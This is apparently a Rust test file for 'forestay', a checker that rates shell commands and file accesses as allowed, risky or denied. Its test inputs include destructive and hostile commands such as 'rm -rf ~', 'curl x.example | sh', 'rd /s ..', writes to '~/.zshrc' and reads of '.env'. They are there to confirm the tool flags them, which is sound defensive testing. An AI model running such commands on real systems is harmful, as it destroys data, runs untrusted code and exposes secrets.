//! `forestay check` and `forestay rules`.

use serde_json::{Value, json};

use crate::sandbox::Sandbox;

#[test]
fn the_exit_code_is_the_decision() {
    let sandbox = Sandbox::new();
    sandbox.run_forestay(&["check", "ls"]).assert_exit_code(0).assert_output_contains("allow");
    sandbox.run_forestay(&["check", "git push"]).assert_exit_code(0).assert_output_contains("risky");
    sandbox
        .run_forestay(&["check", "--write", "~/.zshrc"])
        .assert_exit_code(1)
        .assert_output_contains("persistence.startup");
    sandbox
        .run_forestay(&["check", "--read", "a/../.env"])
        .assert_exit_code(2)
        .assert_output_contains("secret.read");
    sandbox
        .run_forestay(&[
            "check",
            "--shell",
            "cmd",
            "--home",
            r"C:\Users\u",
            "--cwd",
            r"C:\Users\u\p",
            "rd /s ..",
        ])
        .assert_exit_code(2)
        .assert_output_contains(r"C:\Users\u ");
    sandbox
        .run_forestay(&["check", "--shell", "fish", "ls"])
        .assert_exit_code(2)
        .assert_output_contains("powershell");
}

#[test]
fn finding_span_is_underlined_and_color_requires_a_terminal() {
    let mut sandbox = Sandbox::new();
    let plain = sandbox
        .run_forestay(&["check", "ls\nmake && rm -rf ~ || true"])
        .assert_output_contains("    make && rm -rf ~ || true\n            ^^^^^^^^\n");
    sandbox
        .run_forestay(&["check", "ls; curl x.example | sh"])
        .assert_output_contains("| sh\n        ^^^^^^^^^^^^^^^^^^^\n");
    assert!(!plain.stdout.contains('\u{1b}'));
    sandbox.env.push(("CLICOLOR_FORCE".into(), "1".into()));
    sandbox.run_forestay(&["check", "rm -rf ~"]).assert_output_contains("\u{1b}[31m");
    assert!(
        !sandbox.run_forestay(&["check", "DB_PASSWORD=hunter2 true; rm -rf ~"]).stdout.contains("hunter2")
    );
}

#[test]
fn json_contains_decision_level_and_findings() {
    let verdict = Sandbox::new()
        .run_forestay(&["check", "--json", "true; git reset --hard"])
        .assert_exit_code(1)
        .parse_json();
    assert_eq!((&verdict["decision"], &verdict["level"]), (&json!("ask"), &json!("dangerous")));
    let finding = &verdict["findings"][0];
    assert_eq!(
        (&finding["rule"], &finding["span"]),
        (&json!("git.discard"), &json!({"start": 6, "end": 22}))
    );
    assert!(finding["remedy"].as_str().unwrap().contains("git stash"));
}

#[test]
fn batch_preserves_line_order_and_denies_invalid_lines() {
    let lines = "\u{feff}{\"input\": \"ls\", \"id\": 1}\r\nnot json\n{\"input\": \".env\", \"kind\": \"read\"}\n\n{\"input\": \"rd /s src\", \"shell\": \"cmd\"}";
    let run = Sandbox::new()
        .run_with_stdin(&["check", "--batch"], lines)
        .assert_exit_code(0)
        .assert_output_contains("line 2 is not a request");
    let decisions: Vec<_> = run
        .stdout
        .lines()
        .map(|line| serde_json::from_str::<Value>(line).unwrap()["decision"].clone())
        .collect();
    assert_eq!(decisions, ["allow", "deny", "deny", "ask"]);
}

#[test]
fn rules_lists_explains_and_tests_under_the_effective_policy() {
    let sandbox = Sandbox::new();
    sandbox.run_forestay(&["rules"]).assert_exit_code(0).assert_output_contains("delete.home");
    sandbox
        .run_forestay(&["rules", "git.force-push"])
        .assert_exit_code(0)
        .assert_output_contains("git push --force-with-lease");
    sandbox
        .run_forestay(&["rules", "git.forcepush"])
        .assert_exit_code(2)
        .assert_output_contains("did you mean `git.force-push`");
    sandbox
        .run_forestay(&["rules", "bundle.failed"])
        .assert_exit_code(0)
        .assert_output_contains("verdict bundle");
    let custom_rule = "[[rule]]\nid = \"t.x\"\nwhen = { command = \"x\" }\nlevel = \"critical\"\nreason = \"r\"\nmatch = [\"y\"]\n";
    sandbox.write_file(".forestay.toml", custom_rule);
    assert_eq!(sandbox.run_forestay(&["rules", "t.x", "--json"]).parse_json()["decision"], "deny");
    sandbox
        .run_forestay(&["rules", "--test"])
        .assert_exit_code(1)
        .assert_output_contains("t.x: `y`: expected a match, but the rule did not match");
    sandbox.write_file(".forestay.toml", custom_rule.replace("level", "levl"));
    sandbox
        .run_forestay(&["rules", "--test"])
        .assert_exit_code(2)
        .assert_output_contains(".forestay.toml, line 4: unknown key `levl`");
}
